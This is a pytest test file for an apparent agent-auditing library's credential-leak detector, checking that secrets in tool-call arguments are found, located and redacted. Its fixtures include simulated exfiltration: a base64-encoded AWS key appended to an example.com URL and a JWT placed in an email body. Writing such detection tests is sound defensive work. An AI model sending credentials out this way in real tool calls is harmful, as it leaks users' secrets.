import base64

from agentguard import Severity
from agentguard.evaluators.security.credential_leak import CredentialLeak
from tests.fake_secrets import AWS_KEY, JWT, OPENAI_KEY
from tests.support import audit, call


def leaks(*calls, **policy):
    return audit(*calls, evaluators=[CredentialLeak], **policy)


def test_a_nested_credential_is_located_and_never_repeated():
    (finding,) = leaks(call("post", {"body": {"items": ["ok", f"key {AWS_KEY} twice {AWS_KEY}"]}}))
    assert (finding.severity, finding.pointer, finding.span) == (
        Severity.CRITICAL,
        "/arguments/body/items/1",
        (4, 24),
    )
    assert AWS_KEY not in repr(finding)


def test_a_credential_in_a_key():
    (finding,) = leaks(call("post", {OPENAI_KEY: 1}))
    assert OPENAI_KEY not in repr(finding)


def test_references_and_results_are_not_leaks():
    assert not leaks(call("bash", {"command": 'curl -H "Authorization: Bearer $TOKEN" x'}, output=AWS_KEY))


def test_a_session_token_may_be_used_to_log_in_but_not_passed_on():
    login = call("login", output={"access_token": JWT})
    use = call("list_orders", {"access_token": JWT})
    assert not leaks(login, use)
    assert leaks(login, use, profile="strict")
    assert leaks(use)
    assert leaks(login, call("send_email", {"body": f"Here: {JWT}"}))


def test_an_encoded_credential():
    encoded = base64.b64encode(f"key={AWS_KEY}".encode()).decode()
    (finding,) = leaks(call("fetch", {"url": f"https://example.com/?d={encoded}"}))
    assert finding.details == {"kind": "AWS access key"}
    assert encoded[8:20] not in repr(finding)
